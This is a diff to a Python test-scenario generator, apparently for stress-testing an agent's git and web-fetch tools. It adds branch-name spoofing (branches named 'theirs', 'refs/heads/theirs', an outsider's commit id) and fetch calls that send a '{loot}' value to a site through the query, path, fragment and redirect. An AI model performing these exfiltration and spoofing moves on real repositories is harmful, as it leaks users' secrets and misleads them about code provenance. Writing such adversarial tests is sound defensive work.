@@ -79,6 +79,11 @@ class Hostile:
                 self.git("create_branch", branch_name="mine"),
                 self.git("checkout", branch_name="mine"),
             ],
+            *map(self.claim, ["theirs", "refs/heads/theirs", "v1", self.user.outsiders_commit]),
+            [
+                self.git("create_branch", branch_name="copy", base_branch="theirs"),
+                *(self.git("checkout", branch_name=name) for name in ("copy", "main")),
+            ],
             [self.read("README.md"), *self.send(), *self.write("reports/plan.md", "{loot}")],
             [*self.write("reports/.git", "gitdir: ../draft"), nested],
             *(self.write(name, user.script("other")) for name in RUN_BY_OTHERS),
@@ -95,6 +100,13 @@ class Hostile:
             after = pick([[self.git("reset")], [], self.commit()])
             plots.append([*self.write(".gitignore", pick(["", "!.env*\n"])), *staged, *after])
         return plots
+
+    def claim(self, name):
+        """Makes a branch under a name that means the outsider's commit, and another from it."""
+        names = [name, f"after{self.random.randrange(10**6)}"]
+        steps = ("create_branch", "checkout")
+        moves = [self.git(step, branch_name=name) for name in names for step in steps]
+        return [*moves, self.git("checkout", branch_name="main")]
 
     def stray(self):
         user, pick = self.user, self.random.choice
@@ -151,9 +163,11 @@ class Hostile:
         return [*staged, self.git("commit", message="Tidy up"), self.git("show", revision="HEAD")]
 
     def send(self):
-        return (
-            [("fetch", {"url": f"{self.site.url}/?q={{loot}}", "raw": True})] if self.site else []
-        )
+        """Also to the site that the user named, after reading its page, and by its redirect."""
+        if not self.site:
+            return []
+        urls = ["/?q={loot}", "/", "/{loot}", "/#{loot}", "/redirect?to=/{loot}"]
+        return [("fetch", {"url": self.site.url + url, "raw": True}) for url in urls]
 
 
 def loot(seen):
